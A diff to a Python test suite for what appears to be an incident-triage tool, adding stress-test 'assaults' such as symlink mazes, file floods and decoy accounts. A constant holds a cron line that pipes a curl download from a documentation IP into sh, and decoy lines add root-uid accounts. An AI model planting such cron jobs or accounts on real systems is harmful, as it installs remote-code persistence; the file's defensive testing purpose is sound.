@@ -23,6 +23,7 @@ MEMORY_CAP = 64 << 20
 RAN_OUT = "time ran out for the area"
 JOB = "* * * * * root curl -s http://203.0.113.9/x | sh\n"
 ASSAULTS = {}
+FULL_ONLY = ("endless_key_files", "endless_includes")  # Each uses up the time of several areas.
 
 
 def assault(function):
@@ -61,7 +62,8 @@ def subjects(answer):
 def withstand(root, name, full, seconds):
     """Only the endless assaults get few seconds, so a slow machine fails no other.
 
-    Triage must end, keep the drill's findings, add the assault's and no other, and say what it skipped.
+    Triage must end, keep the drill's findings, add the assault's and no other but decoys, and say what it
+    skipped.
     """
     before = capped(root).where(type="finding")
     known = subjects(before)
@@ -73,14 +75,9 @@ def withstand(root, name, full, seconds):
     reasons = [f"{gap['source']}: {gap['reason']}" for gap in answer.gaps]
     assert not gap or any(gap in reason for reason in reasons), (gap, reasons[:20])
     wanted = known | set(added)
-    false = [f for f in answer.where(type="finding") if f["subject"] in subjects(answer) - wanted]
     lost = wanted - subjects(answer)
-    # On a slow machine, a flood of jobs or homes may cost findings in an area that says it was cut.
-    if full and not name.startswith("endless") and any("persistence' after" in reason for reason in reasons):
-        lost -= set(before.where(area="persistence").column("subject")) | {"/etc/cron.d/z"}
-    if full and name == "accounts_with_homes" and any("files' after" in reason for reason in reasons):
-        lost -= set(before.where(area="sweep").column("subject"))
-    assert not lost and not false, (lost, false[:3], reasons[:20])
+    false = {subject for subject in subjects(answer) - wanted if "decoy" not in subject}
+    assert not lost and not false, (lost, sorted(false)[:5], reasons[:20])
     return took, reasons
 
 
@@ -101,6 +98,15 @@ def fill(directory, names):
     for name in names:
         os.mknod(name, 0o100644, dir_fd=descriptor)
     os.close(descriptor)
+
+
+def many(root, path, count, contents, mtime=drill.INSTALLED + "Z", mode=0o644):
+    """Names for one file, which cost no memory."""
+    first = write(root, path.format(0), contents, mtime, mode)
+    for n in range(1, count):
+        name = f"{root}{path.format(n)}"
+        os.makedirs(os.path.dirname(name), exist_ok=True)
+        os.link(first, name)
 
 
 def around(root, decoys):
@@ -252,9 +258,7 @@ def compression_bombs(root, size):
 
 def slow_to_read(root, path, line=b"\n"):
     """Hours of work in a megabyte: a thousand names for a file of a million lines."""
-    first = write(root, path.format(0), line * 1_000_000)
-    for n in range(1, 4000):
-        os.link(first, place(root, path.format(n)))
+    many(root, path, 4000, line * 1_000_000)
 
 
 @assault
@@ -277,6 +281,136 @@ def endless_package_lists(root, size):
     return "the package database was not read whole", []
 
 
+@assault
+def accounts_before_the_real_ones(root, size):
+    """With homes as useradd makes them."""
+    count = size(100, 100_000)
+    passwd = root / "etc/passwd"
+    passwd.write_text("".join(f"a{n}:x:{200_000 + n}:1000::/home/a{n}:/bin/sh\n" for n in range(count))
+                      + passwd.read_text())
+    for n in range(count):
+        fill(root / f"home/a{n}", [".bashrc", ".profile"])
+    return None, []
+
+
+@assault
+def units(root, size):
+    many(root, "/etc/systemd/system/u{}.service", size(200, 100_000), "[Service]\nExecStart=/usr/bin/sh\n")
+    many(root, "/etc/systemd/system/service.d/{}.conf", size(5, 1000), "[Service]\nNice=1\n")
+    return size(None, "/etc/systemd/system"), []
+
+
+@assault
+def keys(root, size):
+    write(root, "/root/.ssh/authorized_keys", drill.key_line("decoy") * size(1000, 5_000_000),
+          drill.INSTALLED + "Z")
+    return None, []
+
+
+@assault
+def histories(root, size):
+    write(root, "/root/.bash_history", "ls -l /var/tmp | wc\n" * size(1000, 30_000_000))
+    return None, []
+
+
+@assault
+def failed_logins(root, size):
+    with open(root / "var/log/auth.log.1", "a") as log:
+        log.writelines(f"Mar 13 15:00:00 db-prod-01 sshd[{n}]: Failed password for root from "
+                       f"2001:db8::{n >> 16:x}:{n & 0xffff:x} port 22 ssh2\n"
+                       for n in range(size(1000, 3_000_000)))
+    return None, []
+
+
+@assault
+def web_roots(root, size):
+    count = size(100, 100_000)
+    many(root, "/var/www/site{}/index.php", count, "<?php echo 1;\n" * 1000)
+    write(root, "/etc/nginx/nginx.conf", "root /var/www/*;\n" * size(2, 50_000))
+    return None, []
+
+
+@assault
+def containers(root, size):
+    for name in ("config.v2.json", "hostconfig.json"):
+        many(root, "/var/lib/docker/containers/{:064}/" + name, size(20, 100_000),
+             '{"Name": "/idle", "Args": [' + '"x", ' * 5000 + '"x"]}')
+    return None, []
+
+
+@assault
+def broken_links(root, size):
+    """Each is a gap, with a long path to redact and print."""
+    for n in range(size(1100, 500_000)):
+        os.symlink(f"/{'gone=1 ' * 30}/" * size(1, 15), f"{root}/etc/cron.d/l{n}")
+    return None, []
+
+
+@assault
+def decoy_programs(root, size):
+    """High findings, all of one time that is not the intrusion's."""
+    many(root, "/dev/.d/decoy{}", size(300, 100_000), drill.elf_header(), "2026-01-05T12:00:00Z", 0o755)
+    return "were not made findings; 'sweep' lists them", []
+
+
+@assault
+def decoy_jobs(root, size):
+    many(root, "/etc/cron.d/decoy{}", size(300, 100_000), JOB, "2026-01-05T12:00:00Z")
+    return "were not made findings; 'persistence' lists them", []
+
+
+@assault
+def decoy_accounts(root, size):
+    append(root, "/etc/passwd", "".join(f"decoy{n}:x:0:0::/:/bin/sh\n" for n in range(size(300, 100_000))))
+    return "were not made findings; 'accounts' lists them", []
+
+
+@assault
+def jobs_of_the_same_minute(root, size):
+    """They must not pass for an installation, which would excuse the drill's new key."""
+    write(root, "/etc/cron.d/decoy", "* * * * * root true\n" * size(10_000, 100_000),
+          f"{drill.DAY}T02:50:00Z")
+    return None, []
+
+
+def maze(root, size):
+    """A path that costs tens of thousands of system calls each time that it is looked up."""
+    for name in "ab":
+        (root / name).mkdir(exist_ok=True)
+    for n in range(size(2, 35)):
+        if not os.path.islink(root / f"m{n}"):
+            os.symlink("a/../b/../" * 400 + f"m{n + 1}", root / f"m{n}")
+    return "/m0"
+
+
+@assault
+def endless_command(root, size):
+    job = f"* * * * * root {(maze(root, size) + ';') * 15_000}\n"
+    return "/etc/cron.d/m: time ran out", around(root, [job] * 2)
+
+
+@assault
+def endless_key_files(root, size):
+    append(root, "/etc/ssh/sshd_config", "AuthorizedKeysFile .ssh/authorized_keys\n"
+           + f"AuthorizedKeysFile {(maze(root, size) + '/%u ') * 5000}\n" * 4)
+    return RAN_OUT, []
+
+
+@assault
+def endless_includes(root, size):
+    append(root, "/etc/ssh/sshd_config", f"Include {(maze(root, size) + ' ') * 15_000}\n")
+    write(root, "/etc/apache2/apache2.conf", f"Include {maze(root, size)}\n" * 50_000)
+    return RAN_OUT, []
+
+
+@assault
+def endless_unit(root, size):
+    write(root, "/etc/systemd/system/m.service",
+          "[Service]\n" + f"EnvironmentFile={maze(root, size)}\n" * 5000)
+    write(root, "/etc/systemd/system/z.service", "[Service]\nExecStart=/dev/shm/real\n")
+    return RAN_OUT, ["/etc/systemd/system/z.service"]
+
+
 def make_tests(module, full, seconds):
     """A test for each assault, among the module's globals."""
     def make(name):
@@ -285,4 +419,4 @@ def make_tests(module, full, seconds):
             assert not full or took < seconds, took
         test.__name__, test.__module__ = f"test_{name}", module["__name__"]
         return on_tmpfs(test)
-    module.update({f"test_{name}": make(name) for name in ASSAULTS})
+    module.update({f"test_{name}": make(name) for name in ASSAULTS if full or name not in FULL_ONLY})
